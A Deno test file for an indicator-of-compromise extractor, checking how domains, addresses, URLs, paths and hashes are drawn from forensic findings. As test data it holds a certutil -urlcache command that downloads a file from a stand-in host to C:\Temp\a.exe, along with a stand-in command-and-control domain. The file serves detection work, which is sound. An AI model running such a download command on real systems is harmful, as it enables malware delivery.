import assert from "node:assert/strict";
import { indicatorsOf } from "../../src/report/indicators.ts";

const HASH = "ab12".repeat(16);

function leaf(id, subject, { verdict = "anomaly", seen = [{}], ...rest } = {}) {
  const observations = seen.map((fields, offset) => ({
    fields,
    citations: [{ source: id, offset, length: 4, bytes: "00" }],
  }));
  return { finding: { id, kind: "any", verdict, subject, ...rest }, observations };
}

const listed = (...leaves) => indicatorsOf(leaves).map(({ type, value }) => `${type} ${value}`);

Deno.test("an indicator is listed once, with its findings and the observation that holds it", () => {
  const talk = { client: "10.0.0.5", destination: "C2.example.com", addresses: ["10.9.9.9"] };
  assert.deepEqual(
    indicatorsOf([
      leaf("F-001", talk, { seen: [{ to: "10.9.9.9" }, { name: "c2.example.com" }] }),
      leaf("F-002", { domain: "c2.example.com" }),
      leaf("F-003", { domain: "updates.example.org" }, { verdict: "explained" }),
    ]),
    [{
      type: "address",
      value: "10.9.9.9",
      findings: ["F-001"],
      citation: { source: "F-001", offset: 0, length: 4 },
      private: true,
    }, {
      type: "domain",
      value: "c2.example.com",
      findings: ["F-001", "F-002"],
      citation: { source: "F-001", offset: 1, length: 4 },
    }],
  );
});

Deno.test("a command gives what it names, and not Windows' own program or its hash", () => {
  const path = "C:\\Windows\\System32\\certutil.exe";
  const command = `${path} -urlcache http://get.example.net/a C:\\Temp\\a.exe`;
  assert.deepEqual(
    listed(leaf("F-001", { path, command }, { seen: [{ path, hashes: { sha256: HASH } }] })),
    ["domain get.example.net", "path C:\\Temp\\a.exe", "url http://get.example.net/a"],
  );
});

Deno.test("an impostor gives its path and hash but not its name, and a victim's document nothing", () => {
  const path = "C:\\Windows\\svchost.exe";
  const seen = [{ path, hashes: { sha256: HASH, imphash: "ab12".repeat(8) } }];
  assert.deepEqual(
    listed(
      leaf("F-001", {
        processes: [{ pid: 4, path }, { pid: 6, path: "chrome.exe" }, { pid: 8, path: "Sync.exe" }],
      }, { seen }),
      leaf("F-002", { path: "\\windows\\SVCHOST.exe" }, {
        members: [{
          path: "\\a\\plan.docx",
          url: "https://www.dropbox.com/home",
          head: "4d5a".repeat(8),
        }],
      }),
    ),
    [`path ${path}`, "process sync.exe", `sha256 ${HASH}`],
  );
});
